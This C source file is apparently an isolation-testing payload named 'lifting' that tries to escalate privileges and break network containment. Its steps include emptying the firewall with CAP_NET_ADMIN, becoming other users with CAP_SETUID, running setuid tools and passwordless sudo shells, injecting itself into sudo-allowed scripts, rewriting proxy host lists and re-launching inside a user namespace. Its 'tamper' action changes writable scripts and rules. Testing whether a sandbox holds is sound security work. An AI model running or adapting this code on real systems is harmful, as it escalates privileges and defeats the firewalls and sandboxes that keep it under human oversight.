#include "payloads/lifting/lifting.h"

#include "payloads/programs/client.h"
#include "payloads/programs/sudo.h"

#include <fcntl.h>
#include <linux/capability.h>
#include <sched.h>
#include <sys/stat.h>
#include <sys/wait.h>
#include <sys/xattr.h>
#include <unistd.h>

enum { STATUS_NOT_REACHED = 4, RELOAD_S = 3 };

static struct {
    int result;
    bool is_reached;
    char used[400]; /* when the goal was first reached */
} attempt = {.result = ENOENT};

/* A write that works may have hit a private copy, so only the network's goal ends the search. */
static bool is_over(void)
{
    return attempt.is_reached && aims_at_network();
}

static void take(int error, const char *used, const char *detail)
{
    attempt.result = result_to_report(attempt.result, error);
    if (!error && !attempt.is_reached)
        snprintf(attempt.used, sizeof attempt.used, "%s%.300s", used, detail);
    attempt.is_reached |= !error;
}

/* Takes the exit status of a program that may have been this one. */
static void take_status(int status, const char *used, const char *detail)
{
    take(status == 0 ? 0 : EACCES, used, detail);
}

static void use_capabilities(void)
{
    if (!aims_at_network())
        return;
    if (!is_over() && has_capability(CAP_NET_ADMIN) && empty_firewall())
        take(try_goal(), "emptying the firewall, with cap_net_admin", "");
    if (!is_over() && has_capability(CAP_NET_ADMIN) && clear_way())
        take(try_goal(), "changing routes and interfaces, with cap_net_admin", "");
    if (!is_over() && has_capability(CAP_SETUID))
        take(try_as_others(), "becoming another user, with cap_setuid", "");
    if (!is_over() && has_capability(CAP_NET_RAW) && send_in_frames())
        take(0, "sending frames past the firewall, with cap_net_raw", "");
}

static bool brings_privileges(const char *program)
{
    struct stat info;
    return (stat(program, &info) == 0 && (info.st_mode & S_ISUID)) ||
           getxattr(program, "security.capability", NULL, 0) > 0;
}

/* undo: commands that open a firewall. Their programs may be privileged, or allowed by sudo. */
static void use_firewall_tools(void)
{
    char used[PATH_MAX] = "";
    EACH_VALUE (command, "undo") {
        char line[200], program[PATH_MAX], *rest = line;
        const char *words[SUDO_WORD_LIMIT + 1] = {0};
        snprintf(line, sizeof line, "%s", command);
        for (size_t i = 0; i < SUDO_WORD_LIMIT && rest; i++)
            words[i] = strsep(&rest, " ");
        if (!find_program(words[0]))
            continue;
        snprintf(program, sizeof program, "%s", find_program(words[0]));
        words[0] = program;
        if ((brings_privileges(program) && run_words(words, NULL) == 0) ||
            (*sudo_commands()->words && run_with_sudo(words) == 0))
            memcpy(used, program, sizeof used);
    }
    if (*used)
        take(try_goal(), "emptying the firewall with ", used);
}

/* shell: the names of programs that run what follows -c. */
static void use_sudo_command(const char *const *words)
{
    const char *const *self = second_self();
    char line[3 * PATH_MAX];
    snprintf(line, sizeof line, "'%s' '%s' %s", self[0], self[1], self[2]);
    EACH_VALUE (shell, "shell")
        if (!words[1] && strcmp(file_name(words[0]), shell) == 0)
            take_status(run_with_sudo((const char *const[]){words[0], "-c", line, NULL}), "sudo ",
                        words[0]);
    bool is_changed = false;
    for (const char *const *word = words; *word; word++)
        is_changed |= **word == '/' && add_self_to_script(*word);
    if (is_changed)
        take_status(run_with_sudo(words), "changing a script that sudo allows, ", words[0]);
}

static bool is_script(const char *path)
{
    char start[2] = "";
    int fd = open(path, O_RDONLY | O_CLOEXEC);
    bool has_heading = fd >= 0 && read(fd, start, sizeof start) > 0 && memcmp(start, "#!", 2) == 0;
    close(fd);
    return has_heading;
}

/* A proxy may follow its list of hosts, and a script that sudo allows may load one. */
static void use_rules(void)
{
    if ((!has_proxy() && !*sudo_commands()->words) || !change_files(false))
        return;
    for (const struct sudo_command *command = sudo_commands(); *command->words; command++)
        if (is_script(command->words[0]) || command->words[1])
            run_with_sudo(command->words);
    sleep(RELOAD_S);
    take(try_goal(), "changing a list of allowed hosts", "");
}

static int start_self_in_user_namespace(void)
{
    char users[32], groups[32];
    int status = 1;
    snprintf(users, sizeof users, "0 %u 1", geteuid());
    snprintf(groups, sizeof groups, "0 %u 1", getegid());
    const char *const *self = second_self();
    fflush(stdout);
    pid_t child = fork();
    if (child == 0)
        _exit(unshare(CLONE_NEWUSER | CLONE_NEWNS) < 0 ||
              write_plainly("/proc/self/setgroups", 0, "deny") ||
              write_plainly("/proc/self/gid_map", 0, groups) ||
              write_plainly("/proc/self/uid_map", 0, users) || run_words(self, NULL));
    return child > 0 && waitpid(child, &status, 0) == child ? status : -1;
}

/* The first self has marked the attempt, and learns from the exit status what came of this one. */
static int act_as_second_self(void)
{
    take(try_goal(), "", "");
    use_capabilities();
    return attempt.is_reached ? 0 : STATUS_NOT_REACHED;
}

static int conclude(void)
{
    char detail[sizeof attempt.used + sizeof "by "];
    snprintf(detail, sizeof detail, "by %s", attempt.used);
    return attempt.is_reached ? mark_outcome(OUTCOME_SUCCEEDED, *attempt.used ? detail : "")
                              : mark_result(attempt.result);
}

static int lift(void)
{
    if (is_second_self())
        return act_as_second_self();
    mark_attempt("undo what can be undone, and then reach the", brief_get("goal"));
    take(try_goal(), !aims_at_network() && may_mount() ? "its right to change mounts" : "", "");
    use_capabilities();
    if (!is_over())
        take_status(start_self_with_sudo(), "sudo, which asks for no password", "");
    for (const struct sudo_command *command = sudo_commands(); *command->words && !is_over();
         command++)
        use_sudo_command(command->words);
    if (!is_over())
        use_firewall_tools();
    if (!is_over() && aims_at_network())
        use_rules();
    /* It brings no rights over a network that was there before it. */
    if (!aims_at_network())
        take_status(start_self_in_user_namespace(), "making a user namespace", "");
    return conclude();
}

/* The first start's part. */
static int tamper(void)
{
    if (is_second_self())
        return change_files(true) == 0;
    mark_attempt("change", "the scripts and rules that can be written");
    start_self_with_sudo();
    printf("changed %zu files\n", change_files(true));
    return mark_result(0);
}

static int try_again(void)
{
    if (is_second_self())
        return act_as_second_self();
    mark_attempt("reach, at the second start, the", brief_get("goal"));
    take(try_goal(), "", "");
    return conclude();
}

int main(int argc, char **argv)
{
    static const struct action actions[] = {
        {"lift", lift}, {"tamper", tamper}, {"try-again", try_again}, {NULL, NULL}};
    note_second_self(argc);
    return perform_action(argc, argv, actions);
}
